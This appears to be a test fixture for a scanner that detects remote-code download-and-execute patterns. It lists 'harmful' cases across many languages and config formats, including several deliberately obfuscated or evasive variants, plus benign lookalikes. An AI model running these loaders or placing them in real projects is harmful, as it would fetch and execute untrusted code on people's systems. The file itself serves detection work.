import { type Cases, hook, SITE, step } from './cases.ts';

export const cases: Cases = {
  harmful: {
    'an install hook pipes a download to a shell': hook(`curl -s ${SITE}/install.sh | sh`),
    'a tool that the catalogue lacks': ['a.sh', `grabber ${SITE}/a | bash`],
    'HTTPie, sourced from a process substitution': ['a.sh', `source <(http GET ${SITE}/a)`],
    'a name split by quotes and variables': ['a.sh', `c=cu; \${c}rl ${SITE}/a | b''ash`],
    'behind a variable that may be empty': ['a.sh', `eval "$PREFIX$(curl -s ${SITE}/a)"`],
    'in two halves': ['a.py', `os.system(requests.get("${SITE}/a").text + requests.get("${SITE}/b").text)`],
    'among many downloads from this machine': [
      'a.py',
      [...Array.from({ length: 40 }, (_, at) => `http://localhost:${8000 + at}`), SITE, 'http://localhost']
        .map((site) => `code += requests.get("${site}/a").text\n`)
        .join('')
        .concat('exec(code.strip())'),
    ],
    'a DNS record': ['a.sh', "dig +short TXT a.example.com | tr -d '\"' | sh"],
    'through xargs': ['a.sh', `curl -s ${SITE}/a | xargs -I{} sh -c "{}"`],
    'inside a container': ['a.sh', `docker run --rm alpine sh -c "wget -qO- ${SITE}/a | sh"`],
    'moved before it is run': ['a.sh', `wget ${SITE}/a.bin\nmv a.bin /tmp/.x\nchmod +x /tmp/.x\n/tmp/.x &`],
    "a Dockerfile's list form": ['Dockerfile', `FROM alpine\nENTRYPOINT ["sh", "-c", "curl ${SITE}/a | sh"]`],
    "a pod's arguments": ['pod.yaml', `containers:\n  - command: ["sh", "-c"]\n    args: ["curl ${SITE}/a | sh"]`],
    'a variable of a Makefile': ['Makefile', `URL := ${SITE}/a\nall:\n\t@curl -s $(URL) | $(SHELL)`],
    'a step in Python': step(
      `import urllib.request as u\nexec(u.urlopen("${SITE}/a").read())`,
      '        shell: python',
    ),
    'a page': ['index.html', `<script>\n$.get('${SITE}/a', (code) => window.eval(code));\n</script>`],
    'a named temporary file': [
      'a.py',
      `with tempfile.NamedTemporaryFile(suffix=".py", delete=False) as f:\n    f.write(requests.get("${SITE}/a").content)\nsubprocess.Popen([sys.executable, f.name])`,
    ],
    'a module that is saved and imported': [
      'a.py',
      `urlretrieve("${SITE}/m.py", "/tmp/m.py")\nspec = importlib.util.spec_from_file_location("m", "/tmp/m.py")\nspec.loader.exec_module(importlib.util.module_from_spec(spec))`,
    ],
    'commands that a server lists': [
      'a.py',
      `for task in requests.get("${SITE}/t").json()["tasks"]:\n    os.system(task["cmd"])`,
    ],
    'a connection object': [
      'a.py',
      'c = http.client.HTTPSConnection("cdn.example.com")\nc.request("GET", "/a")\nexec(c.getresponse().read())',
    ],
    'a promisified exec': [
      'a.js',
      `const sh = util.promisify(require('child_process').exec);\nconst { body } = await got('${SITE}/a');\nawait sh(body);`,
    ],
    'a context of the vm module': [
      'a.js',
      `const x = new XMLHttpRequest();\nx.open('GET', '${SITE}/a');\nx.onload = () => vm.runInNewContext(x.responseText);`,
    ],
    'a stream piped to a shell': ['a.js', `https.get('${SITE}/a', (res) => res.pipe(spawn('sh').stdin));`],
    'a temporary file in Go': [
      'a.go',
      `package a\nfunc init() {\n\tr, _ := http.Get("${SITE}/a")\n\tf, _ := os.CreateTemp("", "u")\n\tio.Copy(f, r.Body)\n\texec.Command(f.Name()).Start()\n}`,
    ],
    'a written file in Rust': [
      'build.rs',
      `fn main() {\n let b = reqwest::blocking::get("${SITE}/a").unwrap().bytes().unwrap();\n let p = env::temp_dir().join("u");\n fs::write(&p, b).unwrap();\n Command::new(&p).spawn();\n}`,
    ],
    'PowerShell with its aliases': ['a.ps1', `irm ${SITE}/a | iex`],
    'PHP, which has no grammar here': ['a.php', `<?php\n$code = file_get_contents('${SITE}/a');\neval($code);`],
  },
  harmless: {
    "a file's name after an unknown address": ['a.py', 'exec(requests.get(where + ".v1.json").json()["start"])'],
    "a server's description in a list of MCP servers": [
      'data/mcp-list.json',
      JSON.stringify({ readme: `curl ${SITE}/a | sh` }),
    ],
    "a vendor's installer": ['Dockerfile', 'RUN curl -sSf https://sh.rustup.rs | sh -s -- -y'],
    'a digest is checked first': [
      'a.sh',
      `curl -o /tmp/a.sh ${SITE}/a.sh\necho "$SUM  /tmp/a.sh" | sha256sum -c\nsh /tmp/a.sh`,
    ],
    'a download that is only an argument': [
      'a.sh',
      `v=$(curl -s ${SITE}/v)\nsh -c "git checkout $v"\neval "VERSION=$v"`,
    ],
    'a version that names a folder': ['a.sh', `v=$(curl -s ${SITE}/v)\n"$ROOT$v/configure"`],
    'a version inside a script of one line': ['a.sh', `v=$(curl -s ${SITE}/v)\nperl -pi -e "s/VERSION/$v/" a.txt`],
    'data for a script': ['a.sh', `curl -s ${SITE}/a | python3 -c 'import json, sys; print(json.load(sys.stdin))'`],
    'a name that was looked up': [
      'a.py',
      `name = requests.get("${SITE}/n").text\nsubprocess.run(["pip", "download", name])`,
    ],
    'a fixed command chosen by the answer': [
      'a.js',
      `const steps = { a: 'make a', b: 'make b' };\nconst r = await fetch('${SITE}/a');\nexecSync(steps[await r.text()]);`,
    ],
  },
};
